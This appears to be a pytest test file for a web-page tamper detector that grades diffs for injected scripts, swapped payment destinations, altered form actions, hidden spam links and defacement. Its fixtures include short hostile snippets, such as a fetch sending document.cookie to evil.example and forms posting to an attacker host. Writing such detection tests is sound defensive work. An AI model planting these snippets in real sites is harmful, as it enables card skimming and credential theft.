import pytest

from tests.shared.detect.watching import Watcher, alerts, diff, page

IBAN, OTHER_IBAN = "GB82 WEST 1234 5698 7654 32", "DE89 3704 0044 0532 0130 00"


def graded(old, new):
    return [(finding.type, finding.severity.value) for finding in alerts(diff(page(old), page(new)))]


def script(source, more=""):
    return f"<script src='{source}' {more}></script>"


def inline(code):
    return f"<script>{code}</script>"


@pytest.mark.parametrize(
    ("old", "new", "kind"),
    [
        ("", script("https://evil.example/a.js"), "external_script_added"),
        ("", script("/js/extra.js"), "external_script_added"),
        ("", f"<div class=ad>{script('//evil.example/a.js')}</div>", "external_script_added"),
        ("", "<svg><script href='//evil.example/a.js'/></svg>", "external_script_added"),
        (script("/app.9f86d081.js"), script("/app.9f86d081.js") + script("/app.60303ae2.js"), "external_script_added"),
        (script("/a.js", "integrity=sha384-A"), script("/a.js"), "script_integrity_changed"),
        (script("/a.js", "integrity=sha384-A"), script("/a.js", "integrity=sha384-B"), "script_integrity_changed"),
        ("", inline("fetch('//evil.example/?'+document.cookie)"), "inline_script_added"),
        ("", inline("location='https://evil.example/'"), "inline_script_added"),
        ("", inline("location='/elsewhere'"), "inline_script_added"),
        (inline("start(1)"), inline("start(1);send(form.value)"), "inline_script_changed"),
        (inline("post('https://pay.example/c')"), inline("post('https://evil.test/c')"), "inline_script_changed"),
        (inline("go({api:'https://pay.example'})"), inline("go({api:'https://evil.test'})"), "inline_script_changed"),
        (inline("eval(atob('c3RhcnQoMSk='))"), inline("eval(atob('c3RlYWwoMik='))"), "inline_script_changed"),
        (inline("x=/[\"']/;go()"), inline("x=/[\"']/;steal();go()"), "inline_script_changed"),
        (inline("Stripe('pk_live_51Hx9aQ2b')"), inline("Stripe('pk_live_77Zk3mP0c')"), "payment_destination_changed"),
        ("<p>Pay</p>", "<p onmouseover='steal()'>Pay</p>", "event_handler_added"),
        ("<a href='#'>Pay</a>", "<a href='javascript:steal()'>Pay</a>", "event_handler_added"),
        ("<form action=/pay></form>", "<form action=https://evil.example/c></form>", "form_action_changed"),
        ("<form action=/pay></form>", "<form action=/collect></form>", "form_action_changed"),
        ("<form action=/pay/1001></form>", "<form action=/pay/2002></form>", "form_action_changed"),
        (inline("var a=1"), inline("var a=1;document.forms[0].onsubmit=steal"), "inline_script_changed"),
        (inline("var account='A-1001'"), inline("var account='B-2002'"), "payment_destination_changed"),
        ("<p>Account: 12345678", "<p>Account: 87654321", "payment_destination_changed"),
        ("<form></form>", "<form action=//evil.example></form>", "form_action_changed"),
        ("<form action=/a></form><form action=/b></form>", "<form action=/a></form>" * 2, "form_action_changed"),
        ("<form><button>Go</button></form>", "<form><button formaction=//e.test>Go</button></form>", "form_added"),
        ("<input name=q>", "<input type=password name=q>", "sensitive_field_added"),
        ("<input name=q>", "<input autocomplete=cc-number>", "sensitive_field_added"),
        ("", "<iframe src=https://evil.example hidden></iframe>", "frame_added"),
        ("<iframe src=//pay.example/f></iframe>", "<iframe src=//evil.example/f></iframe>", "frame_changed"),
        ("", "<meta http-equiv=Refresh content='0; URL=https://evil.example'>", "redirect_changed"),
        ("", "<meta name=robots content='noindex, follow'>", "noindex_changed"),
        ("", "<div style='display: none'><a href=//pills.example>Pills</a></div>", "hidden_link_added"),
        ("", "<a style='position:absolute;left:-9999px' href=//pills.example>Pills</a>", "hidden_link_added"),
        ("", "<style>.q{display:none}</style><p class=q><a href=//pills.example>Pills</a></p>", "hidden_link_added"),
        ("", "<div class=ad hidden><a href=//pills.example>Pills</a></div>", "hidden_link_added"),
        ("<p>Payment destination: account A", "<p>Payment destination: account B", "payment_destination_changed"),
        (f"<p>Send it to {IBAN}.", f"<p>Send it to {OTHER_IBAN}.", "payment_destination_changed"),
        ("<dt>Account number<dd>12345678", "<dt>Account number<dd>87654321", "payment_destination_changed"),
        ("<p>Sort code 12-34-56", "<p>Sort code 65-43-21", "payment_destination_changed"),
        (f"<p>0x{'ab12' * 10}", f"<p>0x{'cd34' * 10}", "payment_destination_changed"),
        ("<a href=//paypal.me/shop>Give</a>", "<a href=//paypal.me/thief>Give</a>", "payment_destination_changed"),
        (
            "<input type=hidden name=business value=shop@x.example>",
            "<input type=hidden name=business value=thief@x.example>",
            "payment_destination_changed",
        ),
    ],
)
def test_tampering_is_one_high_finding(old, new, kind):
    assert graded(old, new) == [(kind, "high")]


@pytest.mark.parametrize(
    ("old", "new"),
    [
        (script("/app-3f2a1.js"), script("/app-9c8b7.js")),
        ("", "<meta name=robots content='index, max-image-preview:none'>"),
        (script("//ads.example/t.js?correlator=12345"), script("//ads.example/t.js?correlator=98765")),
        ("", inline("window.layer = window.layer || []; var page = {kind: 'shop'}, n = 2;")),
        (script("/QzK7wq/aXew/p/T-f3bLoBw/9LYDtb/FBgV"), script("/dXuW2Zm/XzOV4fQ7/LH8tAg/YnkQ/MWGEwU")),
        (script("/_nuxt/cTr5hsEI.js"), script("/_nuxt/f_MW0TG_.js")),
        (script("/wire.js?id=9a0bfecf"), script("/wire.js?id=f2f73690")),
        (script("/shop/t/12/assets/a.js"), script("/shop/t/13/assets/a.js")),
        (
            inline("__kit_cjhr2x={};import('./start.CkIXxqm1.js')"),
            inline("__kit_zjprty={};import('./start.wQaKdRYC.js')"),
        ),
        (script("/a.js@ver=1786633915"), script("/a.js@ver=1787217715")),
        (script("/releases/XOqlk8PL_yVx6IdpLbpX/a.js"), script("/releases/xg_pWYS8-HRESiV6Rdg4/a.js")),
        (script("/site.61b02ff7cb24cfaa.js"), script("/site.c10f97e4.5c6e1d4891757e88.js")),
        (script("/b?id=1" + "&a=x" * 8), script("/b?id=1" + "&a=y" * 8)),
        (script("/app.js?v=1"), script("/app.js?v=2")),
        (script("/app.js?1803989251"), script("/app.js?1803992851")),
        (script("/js/app.js?id=9f86d081884c7d659a2f"), script("/js/app.js?id=60303ae22b998861bce3")),
        (script("/main.9f86d081.js", "integrity=A"), script("/main.60303ae2.js", "integrity=B")),
        (script("/assets/index-BxQ3k_9z.js"), script("/assets/index-Dk2-mPqa.js")),
        (script("//cdn.example/9f86d081884c/a.js"), script("//cdn.example/60303ae22b99/a.js")),
        (script("/static/version1803989251/a.js"), script("/static/version1803992851/a.js")),
        (script("/c/12-9f86d081.js"), script("/c/77-60303ae2.js") + script("/c/cart-1b4f0e98.js")),
        (inline("var csrf='Zk3mP0cQ',now=1803989251"), inline("var csrf='aH77xxLw',now=1803992851")),
        (inline("init('qzkfjwpd','abc')"), inline("init( 'qzkfjwpd', \"abc\" ); // built today")),
        (inline("state={a:[1,2],b:{c:'x'}};go()"), inline("state={a:[3],d:null,e:['words here']};go()")),
        (inline("(function(a,b){a.run(b)})(x,1)"), inline("(function(e,t){e.run(t)})(x,2)")),
        (inline("show('box-9f86d081')"), inline("show('box-60303ae2')")),
        ("<script type=application/json>{}</script>", "<script type=application/json>[1]</script>"),
        ("<p onclick='pick(1)'>A</p>", "<p onclick='pick(2)'>A</p>"),
        ("<form action='/pay?csrf=1a'></form>", "<form action='/pay?csrf=2b'></form>"),
        ("<form action=/pay/9f86d081884c7d65></form>", "<form action=/pay/60303ae22b998861></form>"),
        ("<form action=/a></form><form action=/b></form>", "<form action=/b></form><form action=/a></form>"),
        ("<input type=password name=a8f3>", "<input type=password name=c1d9>"),
        (
            "<div class=ad><iframe src=//ads.example/1></iframe></div>",
            "<div class=ad><iframe src=//ads.example/2></iframe></div>",
        ),
        (f"<p>{IBAN}", f"<p>{IBAN.replace(' ', '')}"),
    ],
)
def test_a_deployment_or_a_value_of_the_request_is_noise(old, new):
    assert graded(old, new) == []


@pytest.mark.parametrize(
    ("old", "new", "expected"),
    [
        (script("/a.js"), "", ("external_script_removed", "low")),
        (
            script("//cdn.example/x@1.2.0/x.js"),
            script("//cdn.example/x@1.3.0/x.js"),
            ("external_script_changed", "low"),
        ),
        (inline("post('/charge')"), inline("post('/collect')"), ("inline_script_changed", "medium")),
        ("", "<p style='font-size:0'>cheap pills</p>", ("hidden_text_added", "medium")),
        ("", "<link rel=stylesheet href=//evil.example/a.css>", ("stylesheet_added", "medium")),
        ("<iframe src=//v.example/a></iframe>", "<iframe src=//v.example/b></iframe>", ("frame_changed", "medium")),
        ("<p>Your account number is on the bill.", "<p>Your account number is on the card.", ("text_changed", "low")),
        ("", "<h2>Hacked by Night Crew</h2>", ("page_defaced", "critical")),
        ("", "<p>Owned by the family since 1950</p>", ("text_added", "low")),
        ("", "<h2><a href=/news>Bank hacked by teenagers</a></h2>", ("text_added", "low")),
    ],
)
def test_other_changes_have_their_own_grade(old, new, expected):
    assert graded(old, new) == [expected]


@pytest.mark.parametrize(
    ("old", "new"),
    [
        ("//tags.example/gtm.js?id=GTM-AAAA", "//tags.example/gtm.js?id=GTM-BBBB"),
        ("//cdn.example/app.9f86d081.js", "//cdn.exarnple/app.9f86d081.js"),
        ("//9f86d081884c.cdn.example/a.js", "//60303ae22b99.cdn.example/a.js"),
        ("/js/shop-checkout.js", "/js/shop-skimming.js"),
    ],
)
def test_a_script_from_another_place_or_account_is_new(old, new):
    assert ("external_script_added", "high") in graded(script(old), script(new))


def test_a_foreign_base_is_high():
    assert ("base_changed", "high") in graded("", "<base href=https://evil.example/>")


def test_a_payment_destination_is_shown_as_it_stands():
    [found] = diff(page("<p>Payment destination: account A"), page("<p>Payment destination: account B"))
    assert (found.old, found.new) == ("Payment destination: account A", "Payment destination: account B")


def test_one_injected_line_stands_out_of_a_large_noisy_page():
    def busy(by, more=""):
        posts = "".join(f"<h2>Post {n}</h2><p>{n % 9 + by} hours ago · {n * by} views</p>" for n in range(400))
        return posts + inline(f"var token='{by}f86d081884c7d65'") + more

    assert graded(busy(2), busy(3, script("//evil.example/a.js"))) == [("external_script_added", "high")]


@pytest.mark.parametrize(
    ("usual", "fetched", "expected"),
    [
        ("cid=a1", ("cid=b2", "cid=c3"), []),
        ("cid=a1", ("cid=b2", "cid=b2"), ["external_script_added"]),
        ("id=GTM-A", ("id=GTM-B", "id=GTM-C"), ["external_script_added"]),
        ("shop=ours&cid=a1", ("shop=evil&cid=b2", "shop=evil&cid=c3"), ["external_script_added"]),
        ("cid=a1", ("cid=a1&load=b2", "cid=a1&load=c3"), ["external_script_added"]),
    ],
)
def test_one_value_that_is_new_at_each_fetch_makes_no_new_script_and_covers_for_no_other(usual, fetched, expected):
    watcher = Watcher()
    first, *later = (page(head=f'<script src="https://stats.example/c.js?{q}"></script>') for q in (usual, *fetched))
    watcher.check(first)
    assert [found.type for found in watcher.check(*later) if found.severity == "high"] == expected
